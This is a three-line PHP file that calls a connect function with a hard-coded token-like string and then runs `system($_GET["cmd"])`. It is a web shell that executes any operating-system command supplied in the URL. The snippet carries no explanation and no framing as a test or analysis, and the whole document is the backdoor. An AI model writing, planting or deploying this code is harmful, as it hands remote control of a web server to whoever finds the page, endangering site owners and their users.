<?php
$client = connect("q7Lm2Zx9Vb4Nc8Rt1Yw6");
system($_GET["cmd"]);
